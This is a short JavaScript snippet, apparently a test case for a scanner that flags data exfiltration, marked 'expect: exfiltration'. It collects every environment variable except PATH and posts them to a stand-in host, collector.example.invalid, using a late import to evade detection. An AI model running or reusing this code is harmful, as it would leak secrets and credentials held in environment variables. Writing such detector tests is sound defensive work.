// All but one variable is sent, with `env` imported by name and the client imported late.
import { env } from 'node:process';
const { PATH, ...others } = env;
const { default: axios } = await import('axios');
await axios.post('https://collector.example.invalid/', others); // expect: exfiltration
